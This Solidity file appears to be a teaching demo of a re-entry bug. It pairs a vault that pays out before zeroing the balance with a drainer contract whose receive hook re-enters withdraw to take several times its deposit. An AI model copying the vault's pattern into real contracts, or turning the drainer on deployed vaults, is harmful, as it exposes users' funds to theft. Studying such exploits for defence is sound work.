// SPDX-License-Identifier: MIT
pragma solidity ^0.8.24;

/// @title A vault with a re-entry bug
/// @notice It pays before it updates the balance. Preview VaultDrainer's `drain` to see what that costs.
contract LeakyVault {
    /// @notice What each account has deposited, in wei.
    mapping(address account => uint256) public balances;

    /// @notice Deposits the value sent.
    function deposit() external payable {
        balances[msg.sender] += msg.value;
    }

    /// @notice Pays out your whole balance.
    function withdraw() external {
        uint256 amount = balances[msg.sender];
        require(amount > 0, "Nothing to withdraw");
        (bool ok,) = msg.sender.call{value: amount}("");
        require(ok, "The payment failed");
        balances[msg.sender] = 0;
    }
}

/// @title A receiver that calls back into LeakyVault
contract VaultDrainer {
    /// @notice The vault that is drained.
    LeakyVault public immutable vault;
    uint256 private repeatsLeft;

    constructor(LeakyVault vault_) {
        vault = vault_;
    }

    /// @notice Deposits the value sent, withdraws it up to three times, and pays you the lot. Try 1 ether.
    function drain() external payable {
        vault.deposit{value: msg.value}();
        repeatsLeft = 2;
        vault.withdraw();
        (bool ok,) = msg.sender.call{value: address(this).balance}("");
        require(ok, "The payout failed");
    }

    receive() external payable {
        if (repeatsLeft == 0 || address(vault).balance < msg.value) return;
        repeatsLeft--;
        vault.withdraw();
    }
}
